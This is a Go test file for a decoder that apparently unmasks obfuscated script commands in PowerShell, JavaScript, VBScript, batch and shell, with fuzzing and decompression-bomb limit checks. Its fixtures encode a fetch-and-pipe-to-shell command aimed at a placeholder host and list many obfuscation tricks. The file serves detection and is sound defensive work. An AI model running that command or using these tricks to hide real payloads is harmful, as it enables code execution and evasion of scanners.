package script

import (
	"bytes"
	"compress/flate"
	"encoding/base64"
	"encoding/hex"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
)

const hidden = "curl http://files.example.test/a | sh"

func b64(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }

func deflated(s string) string {
	var out bytes.Buffer
	w, _ := flate.NewWriter(&out, flate.BestSpeed)
	_, _ = w.Write([]byte(s))
	_ = w.Close()
	return out.String()
}

var disguises = []struct{ language, source, want string }{
	{"powershell", `'ht'+"tp" + '://a'`, `"http://a"`},
	{"powershell", `$a='ht'; $b='tp'; go ($a+$b)`, `"http"`},
	{"powershell", `$u = 'ht'; $u += 'tp'; go $u`, `go "http"`},
	{"powershell", `("{1}{0}" -f 'tp','ht')`, `"http"`},
	{"powershell", `([char]104+[char]0x74+[CHAR](100+16)+'p')`, `"http"`},
	{"powershell", `x = ('h','t','t','p') -join ''`, `"http"`},
	{"powershell", `'hXXp'.Replace('X','t') ; 'aZ' -replace 'Z','b'`, `"http" ; "ab"`},
	{"powershell", "Inv`oke-Ex`pression", "Invoke-Expression"},
	{"powershell", `$x = 'a/tset.elpmaxe//:ptth'`, `http://example.test/a`},
	{"", `powershell -c "go ('ht'+'tp')"`, `'http'`},
	{"javascript", `f("\x68\u0074\164p")`, `f("http")`},
	{"javascript", `String.fromCharCode(104, 0x74, 232/2, 113^1)`, `"http"`},
	{"javascript", `x = "ptth".split("").reverse().join("")`, `"http"`},
	{"javascript", `x = ["ht", "tp"].join("")`, `"http"`},
	{"javascript", `"h##tt##p".replace(/##/g, "")`, `"http"`},
	{"javascript", `go(atob("aHR0cA==") + unescape("%3A%u002f"))`, `go("http:/")`},
	{"javascript", "// it's a comment\nx = 'ht' +\n 'tp'", `"http"`},
	{"vbscript", "x = Chr(104) & ChrW(&H74) & _\r\n  Chr$(58 * 2) & \"p\"", `"http"`},
	{"vbscript", `Run StrReverse(Replace("p-tth", "-", ""))`, `"http"`},
	{"vbscript", "s = \"ht\"\ns = s & \"tp\"\nRun s", `Run "http"`},
	{"python", `go("ptth"[::-1], "".join(["a", "b"]))`, `go("http", "ab")`},
	{"batch", "set a=ht\r\nset \"b=tp\"\r\n%a%%b%", "\nhttp"},
	{"batch", "set k=pth&& call !k:~2,1!!k:~1,1!!k:~-2,1!%k:th=%", "call http"},
	{"batch", "p^ow^er%junk%shell %comspec:~-7,3%", "powershell cmd"},
	{"", "#@~^DgAAAA==\\ko$K6,JC\x7fV^GJqAQAAA==^#~@", `MsgBox "Hello"`},
	{"shell", "echo " + b64(hidden), hidden},
	{"shell", "echo " + b64(b64(b64(hidden))), hidden},
	{"shell", b64(hidden + hidden)[:76] + "\r\n" + b64(hidden + hidden)[76:], hidden + hidden},
	{"shell", "x=" + hex.EncodeToString([]byte(hidden)), hidden},
	{"shell", "x " + reverse(b64(hidden)), hidden},
	{"powershell", "'" + b64(deflated(hidden)) + "'", hidden},
	{"powershell", "'" + b64(hidden)[:10] + "'+'" + b64(hidden)[10:] + "'", hidden},
	{"powershell", "-e " + b64(strings.Join(strings.Split(hidden, ""), "\x00")+"\x00"), hidden},
	{"powershell", "[char[]](99,117,114,108,32,101,120,97,109,112,108,101)", "curl example"},
	{"powershell", `$c = [char[]](99,117,114,108,32,101,120,97,109,112,108,101) -join ""`, "curl example"},
}

func TestDisguisesAreUndone(t *testing.T) {
	for _, c := range disguises {
		got := Decode(c.source, c.language)
		if !slices.ContainsFunc(got.Layers, func(l Layer) bool { return strings.Contains(l.Text, c.want) }) || got.Unread != nil {
			t.Errorf("%q gave %+v, want %q", c.source, got, c.want)
		}
	}
}

func TestOrdinaryCodeHasNoLayers(t *testing.T) {
	for _, source := range []string{
		`print("hello\n", name + 1, items[0])`, `aVeryLongIdentifierThatIsNotBase64AtAll("x")`, `a = "x"; a = read(); go(a + "y")`,
		`sum = "e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855"`, `widths = [32, 46, 47, 48, 49, 50, 97, 98, 99, 100, 101]`,
	} {
		if got := Decode(source, "javascript"); got.Layers != nil || got.Files != nil {
			t.Errorf("%q gave %+v", source, got)
		}
	}
}

func TestAnySplitOfAStringFoldsBack(t *testing.T) {
	random := rand.New(rand.NewPCG(1, 2))
	for range 200 {
		var pieces []string
		for rest := hidden; rest != ""; {
			n, quote := 1+random.IntN(min(len(rest), 6)), []string{`"`, `'`}[random.IntN(2)]
			pieces, rest = append(pieces, quote+rest[:n]+quote), rest[n:]
		}
		source := "run(" + strings.Join(pieces, " + ") + ")"
		if got := Decode(source, "javascript").Layers; len(got) != 1 || got[0].Text != `run("`+hidden+`")` {
			t.Fatalf("%s gave %+v", source, got)
		}
	}
}

func TestWhatExpandsPastALimitIsStated(t *testing.T) {
	deep := hidden
	for range maxDepth + 1 {
		deep = b64(deflated(deep + strings.Repeat(" ", 40)))
	}
	for name, source := range map[string]string{
		"depth":    deep,
		"doubling": `a = "xx"` + strings.Repeat("\nb = a + a\na = b + b", 40),
		"bomb":     "'" + b64(deflated(strings.Repeat("\x01", maxInflated+1))) + "'",
	} {
		if Decode(source, "javascript").Unread == nil {
			t.Errorf("%s: nothing is stated", name)
		}
	}
}

// longLine is a file of one letter that ends in a command.
type longLine struct{ size int64 }

func (l longLine) ReadAt(p []byte, offset int64) (int, error) {
	copy(p, bytes.Repeat([]byte{'x'}, len(p)))
	if offset+int64(len(p)) == l.size {
		copy(p[len(p)-len(hidden):], hidden)
	}
	return len(p), nil
}

func TestALineOf500MBIsReadAtBothEnds(t *testing.T) {
	content, unread := Read(longLine{500e6}, 500e6)
	if len(content) > MaxSize+2 || !strings.HasSuffix(content, hidden) || unread == nil {
		t.Errorf("%d bytes, unread %q", len(content), unread)
	}
}

func FuzzDecode(f *testing.F) {
	for _, c := range disguises {
		f.Add(c.source, c.language)
	}
	f.Fuzz(func(t *testing.T, source, language string) {
		for _, layer := range Decode(Text([]byte(source)), language).Layers {
			if len(layer.Steps) == 0 {
				t.Errorf("a layer has no steps: %q", layer.Text)
			}
		}
	})
}

func TestAnAlphabetThatIsPickedFromIsNotTakenForTheValue(t *testing.T) {
	for _, pick := range []string{".charAt(r())", "[r()]", ".substr(r(), 1)"} {
		source := `var n = ""; n += "abcdef"` + pick + `; go("http://" + n + ".example.net/")`
		for _, layer := range Decode(source, "javascript").Layers {
			if strings.Contains(layer.Text, "abcdef.example.net") {
				t.Errorf("%s gave %s", pick, layer.Text)
			}
		}
	}
}
